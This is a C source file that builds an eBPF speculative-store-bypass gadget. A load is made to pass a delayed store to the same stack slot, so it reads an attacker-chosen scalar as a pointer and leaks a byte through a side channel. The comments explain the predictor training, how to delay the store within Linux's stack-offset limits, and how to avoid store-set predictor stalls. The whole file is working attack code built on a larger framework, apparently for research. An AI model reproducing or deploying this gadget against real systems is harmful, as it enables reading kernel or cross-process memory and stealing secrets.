/*
 * Store bypass:
 *
 *	slot = scalar;
 *	*late = array;		// late is &slot, but the core finds that out slowly
 *	send(*slot);		// the load passes that store, and gets the scalar
 */
#include "gadget.h"

enum { SLOT = -8, OTHER_SLOT = -16, DELAY_ADDITIONS = 160 };

static const enum reg is_attack = R1, array = R2, first = R3, late = R4, zero = R5, byte = R6;

static void store_then_load(void)
{
	store(BPF_DW, late, 0, array);
	load(BPF_DW, byte, FP, SLOT);
}

void emit_gadget(void)
{
	struct label chosen = { 0 };

	/*
	 * A harmless run warms the code, and must cause no violation: its slot holds the
	 * pointer from the start, and its late store goes elsewhere.
	 */
	load_input(is_attack, INPUT_IS_ATTACK);
	load_array(array);
	move(first, array);
	move(late, FP);
	alu_constant(BPF_ADD, late, OTHER_SLOT);
	jump_if_constant(is_attack, BPF_JEQ, 0, &chosen);
	load_input(first, INPUT_ADDRESS);
	alu_constant(BPF_ADD, late, SLOT - OTHER_SLOT);
	place(&chosen);
	store(BPF_DW, FP, SLOT, first);
	/* From here on an attack must look like training, or it loses time to mispredictions. */
	wash_history(R7);

	/*
	 * Linux allows only known offsets on a stack pointer, which leaves two ways to delay one.
	 * Constant additions run one after the other, while the front end gets ahead of them.
	 */
	for (int i = 0; i < DELAY_ADDITIONS; i++)
		alu_constant(BPF_ADD, late, i % 2 ? 8 : -8);
	/* A slow zero needs no room in the queues, but masking replaces it with a constant. */
	load_slowly(zero);
	alu_constant(BPF_AND, zero, 0);
	alu(BPF_ADD, late, zero);

	/* After one violation, the store-set predictor makes that load wait for that store. */
	fresh_copy_of(store_then_load);
	load(BPF_B, byte, byte, 0);
	send_byte(byte, R7);
}
